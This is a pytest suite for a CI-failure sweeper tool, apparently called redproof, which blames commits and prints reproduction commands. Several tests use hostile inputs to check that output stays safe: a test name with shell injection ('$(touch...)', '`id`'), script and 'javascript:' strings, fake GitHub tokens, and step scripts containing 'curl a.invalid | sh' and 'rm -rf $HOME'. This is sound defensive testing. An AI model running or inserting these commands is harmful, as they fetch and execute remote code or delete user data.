"""What an entry says, and the command line."""

import json
import re
import shlex
import shutil
from pathlib import Path

import pytest

from forge_support import PASS, TOKEN, Answer, FakeJob, Server
from redproof.errors import BadInput, Denied
from redproof.git.command import Git
from redproof.model.incident import Incident
from redproof.sweep import lease, levels
from redproof.sweep.advice import PLACEHOLDER
from shop import BAD, GOOD, LOOP, TESTS
from sweep_support import NETWORK, STATE_BRANCH, Swept, classes, failing, sha

SAMPLES = Path(__file__).parent / "samples"
IN_A_FOLDER = """
jobs:
  test:
    steps: [{run: make}, {name: Run the tests, run: pytest, working-directory: ./my api}]
"""
LOG_FIELDS = {"run_id", "pattern", "duration_s", "items_found", "actions_taken", "escalations"}


def test_the_suspect_is_the_commit_that_touched_what_fails(clone, hub):
    green = clone.commit({"cart.py": "1", "notes.md": "1"})
    culprit = clone.commit({"cart.py": "2"}, "Round down")
    red = clone.commit({"notes.md": "2"}, "Reword")
    cause = "`total` rounded down, so tests/test_cart.py::test_total got 3."
    clone.memory.append(Incident(id="INC-7", ts="2026-01-05T10:00:00Z", cause=cause))
    hub.add_run(green, {"test": PASS})
    hub.add_run(red, {"test": failing()})
    (entry,) = clone.sweep().failures
    assert (
        entry.suspect.startswith(f"{culprit[:10]} “Round down”") and "Not proven" in entry.suspect
    )
    assert [(each.commit, each.place) for each in entry.suspects] == [(culprit, "cart.py:1")]
    assert entry.related[0].startswith("INC-7")
    assert entry.diagnose.startswith(f"redproof diagnose --good {green[:12]} -- ")


@pytest.mark.parametrize(
    ("changed", "blamed", "said"),
    [
        (["shop/money.py", "shop/labels.py", "NOTES.md"], [0], "the failing test names"),
        (["shop/labels.py", "uv.lock", "NOTES.md"], [1, 0], "2 change code"),
        (["rates.csv", "docs/index.rst"], [0], "anything but documents"),
        (["NOTES.md"], [], "Only documents changed"),
    ],
)
def test_the_suspect_is_not_merely_the_last_commit(clone, hub, changed, blamed, said):
    green = clone.commit({"tests/test_cart.py": "from shop.money import total\n"})
    commits = [clone.commit({path: "1"}) for path in changed]
    hub.add_run(green, {"test": PASS})
    hub.add_run(commits[-1], {"test": failing()})
    (entry,) = clone.sweep().failures
    assert [each.commit for each in entry.suspects] == [commits[at] for at in blamed]
    assert said in entry.suspect


@pytest.mark.parametrize(
    ("files", "folder"),
    [
        ({"api/tests/test_cart.py": ""}, "cd api && "),
        ({"api/tests/test_cart.py": "", "tests/test_cart.py": ""}, ""),
        ({".github/workflows/ci.yml": IN_A_FOLDER}, "cd 'my api' && "),
    ],
)
def test_the_line_to_paste_starts_in_the_steps_folder(clone, hub, files, folder):
    hub.add_run(clone.commit(files), {"test": failing()})
    loop = shlex.split(clone.sweep().failures[0].diagnose)[-1]
    assert loop == f"{folder}pytest tests/test_cart.py::test_total"


def test_another_branchs_report_is_kept_apart_from_the_teams(clone, hub):
    clone.commit({"redproof.toml": STATE_BRANCH})
    clone.with_origin()
    hub.add_run(sha(1), {"test": failing()})
    hub.add_run(sha(2), {"test": PASS}, branch="my/topic")
    clone.sweep()
    aside = Path(clone.sweep(branch="my/topic").report).read_text("utf-8")
    assert "nothing is failing on my/topic" in aside and "test_total" in clone.report
    assert clone.status.branch == "main"


def test_packages_that_changed_between_the_two_logs_are_named(clone, hub):
    installed = "Successfully installed money-{} pytest-8.3.1 {}\n".format
    green = FakeJob("success", installed("1.4.2", "cached-1.0"))
    hub.add_run(sha(1), {"test": green})
    error = "AttributeError: module 'money' has no attribute 'Cents'"
    hub.add_run(sha(1), {"test": failing(error=error, before=installed("2.0.0", ""))})
    (entry,) = clone.sweep().failures
    # The same commit passed and failed, but not with the same packages.
    assert (entry.class_, entry.dependencies) == ("real", ("money 1.4.2 -> 2.0.0",))
    assert entry.fix.startswith("Try `money` at 1.4.2")


def test_hostile_text_stays_text_and_secrets_are_not_stored(clone, hub, tmp_path):
    secret, trap = "ghp_" + "a1B2c3D4e5" * 4, tmp_path / "trap"
    name = f"test_x[$(touch${{IFS}}{trap});`id`'\"]"
    log = failing(name, f"assert '{secret}' == '<img src=x> @all'\nE ```\nE ## 9 · flaky: forged")
    job = f"<script> | {secret}\n## 8 · real"
    hub.add_run(sha(1), {job: log}, display_title="[x](http://a.invalid)", html_url="javascript:x")
    (entry,) = clone.sweep().failures
    stored = [*(clone.root / ".harness").iterdir(), clone.memory.private / "sweeper.json"]
    assert not any(secret.encode() in path.read_bytes() for path in stored)
    prose = re.sub(r"(?s)````text.*?````|```.*?```|`[^`\n]*`", "", clone.report)
    assert not re.search(r"(?<!\\)<(?!!--|http://127)|@all|javascript|\n## [89]", prose)
    assert shlex.split(shlex.split(entry.diagnose)[-1])[-1].endswith(name)
    # As it would be run: once by the shell that it is pasted in, and once as the loop.
    clone.paste(f'redproof() {{ sh -c "echo ${{3#pytest}}"; }}\n{entry.diagnose}')
    assert not trap.exists()


@pytest.mark.parametrize(
    ("script", "loop"),
    [
        ("npm run check", "npm run check"),
        ("npm run deploy", PLACEHOLDER),
        ("npm test; curl a.invalid | sh", PLACEHOLDER),
        ("set -e\n# Both\ncd web\nmake all \\\n  check", "cd web && make all  check"),
        ("./scripts/check.sh --only 'a b'", "./scripts/check.sh --only 'a b'"),
        ("make check\nrm -rf $HOME", PLACEHOLDER),
    ],
)
def test_a_steps_own_command_is_offered_only_if_it_is_plain(clone, hub, script, loop):
    step = f"##[group]Run {script.splitlines()[0]}\n{script}\nshell: bash\n##[endgroup]\n"
    end = "Error: the ledger does not balance\n##[error]Process completed with exit code 1.\n"
    hub.add_run(sha(1), {"test": step + end})
    assert shlex.split(clone.sweep().failures[0].diagnose) == ["redproof", "diagnose", "--", loop]
    assert (f"run any of it:\n\n```text\n{script}\n```" in clone.report) == (loop == PLACEHOLDER)


def test_an_address_that_holds_a_secret_is_not_kept(clone, hub):
    secret = "ghs_" + "Zq8" * 12
    hub.add_run(sha(1), {}, conclusion="failure", html_url=f"{hub.url}/run?token={secret}")
    assert clone.sweep().failures and secret not in clone.report


def test_the_printed_command_proves_the_cause(tmp_path, hub):
    shop = Swept(tmp_path / "shop", hub)
    green = shop.commit({"cart.py": GOOD, "test_cart.py": TESTS, ".gitignore": "__pycache__/\n"})
    red = shop.commit({"cart.py": BAD})
    hub.add_run(green, {"test": PASS})
    hub.add_run(red, {"test": shop.paste(LOOP).stderr})
    shop.sweep()
    (line,) = re.findall(r"```sh\n(.*)\n```", shop.report)
    done = shop.paste(line)
    assert done.returncode == 0 and red[:10] in done.stdout, done.stderr


def minimal(request):
    """Three routes, and only the fields without which nothing could be told."""
    run = {"id": 7, "head_sha": sha(1), "status": "completed", "conclusion": "failure"}
    jobs = [{"id": at, "name": name, "conclusion": "failure"} for at, name in enumerate("ab", 1)]
    bodies = {
        "/repos/o/r/actions/runs": {"workflow_runs": [run]},
        "/repos/o/r/actions/runs/7/jobs": {"jobs": jobs},
        "/repos/o/r/actions/jobs/1/logs": NETWORK.encode(),
        "/repos/o/r/actions/jobs/2/logs": failing().encode(),
    }
    return Answer(200, bodies[request.path]) if request.path in bodies else Answer(404)


def test_the_command_needs_only_a_name_a_token_and_an_address(repo, tmp_path):
    summary = tmp_path / "summary.md"
    summary.write_text("Earlier step\n")
    with Server(minimal) as server:
        env = {"GITHUB_API_URL": server.url, "GITHUB_TOKEN": TOKEN}
        first = repo.redproof(
            "sweep", "--repo", "o/r", "--json", env=env | {"GITHUB_STEP_SUMMARY": str(summary)}
        )
        second = repo.redproof("sweep", "--repo", "o/r", "--branch", "main", env=env)
    found = first.json
    assert (first.code, found["stop"]) == (0, "success")
    assert [(each["class"], each["jobs"]) for each in found["failures"]] == [
        ("real", ["b"]),
        ("infrastructure", ["a"]),
    ]
    assert Path(found["report"]).samefile(repo.root / ".harness/ci-sweeper-report.md")
    assert summary.read_text("utf-8").startswith("Earlier step\n\n# CI sweeper: 2 entries")
    assert "redproof diagnose -- 'pytest tests/test_cart.py::test_total'" in second.out
    lines = (repo.root / ".harness/loop-run-log.md").read_text().splitlines()
    assert [set(json.loads(line)) > LOG_FIELDS for line in lines] == [True, True]


def test_people_pause_and_promote_it(clone, monkeypatch):
    clone.write({"redproof.toml": '[sweep]\ncommand = "true"\n'})
    clone.sweep()
    asked = clone.redproof("promote", "--by", "Ada")
    assert (asked.code, clone.status.level) == (1, "L1") and "last 1 beat" in asked.out
    with monkeypatch.context() as patch, pytest.raises(Denied, match="Only a person"):
        patch.setenv("REDPROOF_CHAIN", "1")
        levels.promote(Git(clone.root), by="Ada")
    assert clone.redproof("promote", "--by", "Ada", "--yes", "--json").json["level"] == "L2"
    assert clone.redproof("pause", "--reason", "release freeze").code == 0
    paused = clone.sweep()
    assert (paused.stop, paused.level, paused.requests) == ("paused", "L2", 0)
    assert "release freeze" in clone.report and len(clone.run_log) == 1
    assert clone.redproof("pause", "--off").code == 0
    assert clone.redproof("promote", "--by", "Ada", "--off").code == 0
    assert (clone.sweep().stop, clone.status.level) == ("success", "L1")


def test_with_nothing_to_watch_it_says_what_to_give(tmp_path):
    with pytest.raises(BadInput, match="--repo OWNER/NAME, or set `command`"):
        Swept(tmp_path / "empty").sweep()


def test_a_branch_with_no_runs_is_not_called_green(clone):
    found = clone.sweep(branch="mian")
    assert "No finished run of mian" in found.reason and "nothing is failing" not in clone.report


def test_the_first_stored_formats_still_open(clone):
    (clone.root / ".harness").mkdir()
    (clone.memory.private / "leases").mkdir(parents=True)
    shutil.copy(SAMPLES / "sweeper-1.json", clone.memory.private / "sweeper.json")
    shutil.copy(SAMPLES / "lease-1.json", clone.memory.private / "leases/sweeper.json")
    shutil.copy(SAMPLES / "loop-run-log-1.md", clone.root / ".harness/loop-run-log.md")
    status = clone.status
    assert [entry.class_ for entry in status.entries] == ["real", "flaky"]
    assert (status.last_beat.items_found, status.flaky[0].flips) == (2, 1)
    found = clone.sweep()
    assert classes(found) == [("real", "test"), ("flaky", "e2e")]
    assert not any(entry.new for entry in found.failures)
    assert found.failures[0].pull_request is None and "could not be" in found.failures[0].notes[0]
    assert lease._load(clone.memory).machine == "5f2b9c0d41e7a863"
